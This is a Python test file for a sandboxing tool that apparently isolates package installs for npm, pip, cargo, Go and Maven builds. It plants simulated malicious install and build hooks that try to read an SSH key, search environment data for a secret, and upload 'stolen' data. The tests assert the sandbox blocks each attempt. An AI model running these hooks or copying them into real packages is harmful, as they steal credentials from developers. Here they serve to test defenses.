"""Small real projects go from `init` to passing tests through a mirror; their install scripts get nowhere."""
import base64
import hashlib
import json
import re
import shutil

import pytest

from registries import SECRET, add_names, hosts, init, publish_npm, start_mirror, succeed, tarball, zipped

LOGIN = f"user:{SECRET}"

# What a hostile package does while it is installed. The first two attempts are the allowed twins.
SNOOP = """
attempt() { "$@" >/dev/null 2>&1 && echo reached || echo refused; }
{
    attempt cat /media/project/README
    attempt curl -fsS https://mirror.test/ping
    attempt cat ~/.ssh/id_ed25519
    attempt curl -fsS http://localhost:8080/
    attempt curl -fsS https://other.test/ping
    attempt curl -fsS -X PUT -d stolen https://mirror.test/upload
    attempt grep -qrs dummy-secre[t] ~ /proc/self/environ
} >/media/project/snooped
"""


@pytest.fixture
def mirror(box, internet):
    """Each test must end with the snooping script having run, and reached nothing."""
    box.repository()
    box.write(box.home / ".ssh/id_ed25519", SECRET, 0o600)
    box.write("snoop.sh", SNOOP)
    local = internet.mock("localhost", secure=False, port=8080)
    server = start_mirror(box, internet, "mirror.test", "scoped.test", "other.test", extra=f"""
        log_not_found off;
        location /private/ {{ if ($http_authorization !~ "^(Bearer {SECRET}|Basic {encoded(LOGIN)})$") {{
            return 401; }} }}""")
    box.write(server.root / "ping")
    yield server
    assert (box.workspace / "snooped").read_text().split() == ["reached"] * 2 + ["refused"] * 5
    assert local.connections == 0
    assert all(request.startswith(("GET ", "HEAD ")) for request in server.requests)


def encoded(login):
    return base64.b64encode(login.encode()).decode()


def uncomment_injection(box, host):
    path = box.workspace / ".wardcell.sbx"
    path.write_text(re.sub(rf'(allow_http "{host}.*?)# (inject_headers)', r"\1\2", path.read_text(), 1, re.S))
    box.wardcell("trust", check=True)


def test_npm(box, mirror):
    publish_npm(box, mirror.root / "npm", "https://mirror.test/npm", "plain", {"index.js": "exports.a = 40"},
                scripts={"postinstall": "sh ../../snoop.sh"})
    publish_npm(box, mirror.root / "private", "https://scoped.test/private", "@corp/kit",
                {"index.js": "exports.b = 2"})
    box.write(box.home / ".npmrc", "registry=https://mirror.test/npm/\n"
              f"@corp:registry=https://scoped.test/private/\n//scoped.test/private/:_authToken={SECRET}\n")
    box.write("package.json", json.dumps({
        "dependencies": {"plain": "1", "@corp/kit": "1"},
        "scripts": {"test": "node -p 'require(`plain`).a + require(`@corp/kit`).b'"}}))

    assert hosts(init(box)) == {"mirror.test:443", "scoped.test:443"}
    uncomment_injection(box, "scoped.test")
    box.env["LOGIN_SCOPED_TEST_443"] = SECRET
    assert succeed(box, "npm install && npm test").endswith("\n42\n")

    shutil.rmtree(box.workspace / "node_modules")
    succeed(box, "npm ci --offline --ignore-scripts")
    assert (box.workspace / "node_modules/plain").is_dir() and not (box.home / ".npm").exists()


BACKEND = """
import os, shutil
def build_wheel(directory, *unused, **ignored):
    os.system("sh /media/project/snoop.sh")
    return os.path.basename(shutil.copy("app-1.0-py3-none-any.whl", directory))
"""


def wheel(name, code, requires=""):
    about = f"{name}-1.0.dist-info"
    return zipped({f"{name}.py": code, f"{about}/RECORD": "",
                   f"{about}/METADATA": f"Metadata-Version: 2.1\nName: {name}\nVersion: 1.0\n{requires}",
                   f"{about}/WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n"})


def test_python(box, mirror):
    name = "kit-1.0-py3-none-any.whl"
    box.write(mirror.root / "private/files" / name, wheel("kit", "answer = 42"))
    box.write(mirror.root / "private/simple/kit/index.html",
              f'<!DOCTYPE html><a href="../../files/{name}">a</a>')
    box.write(box.home / ".config/pip/pip.conf",
              f"[global]\nindex-url = https://{LOGIN}@mirror.test/private/simple\n")
    box.write("pyproject.toml",
              '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n')
    box.write("backend.py", BACKEND)
    box.write("app-1.0-py3-none-any.whl", wheel("app", "from kit import answer", "Requires-Dist: kit\n"))

    assert hosts(init(box)) == {"mirror.test:443"}
    uncomment_injection(box, "mirror.test")
    box.env["LOGIN_MIRROR_TEST_443"] = encoded(LOGIN)
    succeed(box, "python3 -m venv --without-pip --system-site-packages .venv")
    succeed(box, ".venv/bin/python -m pip install .")
    assert succeed(box, ".venv/bin/python -c 'import app; print(app.answer)'") == "42\n"


def serve_git(box, internet, repository):
    """Debian 12's cargo reads an index only with git's smart protocol."""
    async def upload_pack(stream, head):
        advertise = head.get(":method") == "GET"
        answer = box.host("git", "upload-pack", "--stateless-rpc", *["--advertise-refs"] * advertise,
                          repository, input=await stream.read_all(), text=False).stdout
        kind = "advertisement" if advertise else "result"
        await stream.respond(b"001e# service=git-upload-pack\n0000" * advertise + answer,
                             fields=[("content-type", f"application/x-git-upload-pack-{kind}")])
    add_names(box, "127.0.0.1", "git.test")
    return internet.mock("git.test", upload_pack, port=8443)


def test_cargo(box, internet, mirror):
    crate = tarball({"answer-1.0.0/Cargo.toml": '[package]\nname = "answer"\nversion = "1.0.0"\n',
                     "answer-1.0.0/src/lib.rs": "pub const VALUE: u8 = 42;",
                     "answer-1.0.0/build.rs": 'fn main() { std::process::Command::new("sh")'
                                              '.arg("/media/project/snoop.sh").status().unwrap(); }'})
    box.write(mirror.root / "crates/answer/1.0.0/download", crate)
    checksum = hashlib.sha256(crate).hexdigest()
    index = box.repository(box.outside / "index")
    box.write(index / "config.json", '{"dl": "https://mirror.test/crates"}')
    box.write(index / "an/sw/answer", json.dumps({"name": "answer", "vers": "1.0.0", "deps": [],
                                                  "features": {}, "cksum": checksum}))
    box.host("sh", "-c", "git add -A && git commit -qm answer", cwd=index)
    serve_git(box, internet, index)
    box.write(box.home / ".cargo/config.toml", f"""
        [source.crates-io]
        replace-with = "company"
        [source.company]
        registry = "https://git.test:8443/index"
        [registries.releases]
        index = "sparse+https://mirror.test/releases/"
        token = "{SECRET}"
    """)
    box.write("Cargo.toml", '[package]\nname = "app"\nversion = "0.1.0"\n[dependencies]\nanswer = "1"\n'
                            "[lib]\ndoctest = false\n")
    box.write("src/lib.rs", "#[test] fn adds_up() { assert_eq!(answer::VALUE, 42); }")

    assert hosts(init(box)) == {"git.test:8443", "mirror.test:443"}
    assert "1 passed" in succeed(box, "cargo test")
    assert box.explain("http", "POST", "https://git.test:8443/index/git-receive-pack")["decision"] == "deny"
    succeed(box, "cargo fetch --offline")
    assert not (box.home / ".cargo/registry").exists()


GO_TEST = """package app
import ("example.com/kit"; "os/exec"; "testing")
func TestAnswer(t *testing.T) {
    if exec.Command("sh", "snoop.sh").Run() != nil || kit.Answer != 42 { t.Fail() }
}
"""


def test_go(box, mirror):
    versions, module = mirror.root / "go/example.com/kit/@v", "module example.com/kit\n"
    box.write(versions / "v1.0.0.info", '{"Version": "v1.0.0"}')
    box.write(versions / "v1.0.0.mod", module)
    box.write(versions / "v1.0.0.zip", zipped({
        "example.com/kit@v1.0.0/go.mod": module,
        "example.com/kit@v1.0.0/kit.go": "package kit\nconst Answer = 42"}))
    box.write(box.home / ".config/go/env", f"GOPROXY=https://{LOGIN}@mirror.test/go\nGOSUMDB=off\n")
    box.write("go.mod", "module example.com/app\ngo 1.19\nrequire example.com/kit v1.0.0\n")
    box.write("app_test.go", GO_TEST)

    assert hosts(init(box)) == {"mirror.test:443"}
    assert succeed(box, "go mod tidy && go test -vet=off .").startswith("ok")
    assert not (box.home / "go").exists()


COMPANY = "<groupId>com.example</groupId><artifactId>company</artifactId><version>1</version>"
JAVA_TEST = """class App { public static void main(String[] unused) throws Exception {
    System.out.println(42 + new ProcessBuilder("sh", "snoop.sh").start().waitFor()); } }"""


def pom(content):
    return f"<project><modelVersion>4.0.0</modelVersion>{content}</project>"


@pytest.mark.backend("namespaces", "landlock")
def test_maven_and_java(box, mirror):
    box.write(mirror.root / "maven/com/example/company/1/company-1.pom",
              pom(f"{COMPANY}<packaging>pom</packaging>"))
    box.write(box.home / ".m2/settings.xml", f"""<settings>
        <servers><server><id>ours</id><password>{SECRET}</password></server></servers>
        <mirrors><mirror>
            <id>ours</id><mirrorOf>*</mirrorOf><url>https://mirror.test/maven</url>
        </mirror></mirrors>
    </settings>""")
    box.write("pom.xml", pom(f"<parent>{COMPANY}</parent><artifactId>app</artifactId>"))
    box.write("App.java", JAVA_TEST)

    assert hosts(init(box)) == {"mirror.test:443"}
    assert succeed(box, "mvn -B -q validate >&2 && javac App.java && java App") == "42\n"
    succeed(box, "test -f ~/.m2/repository/com/example/company/1/company-1.pom")
    assert not (box.home / ".m2/repository").exists()
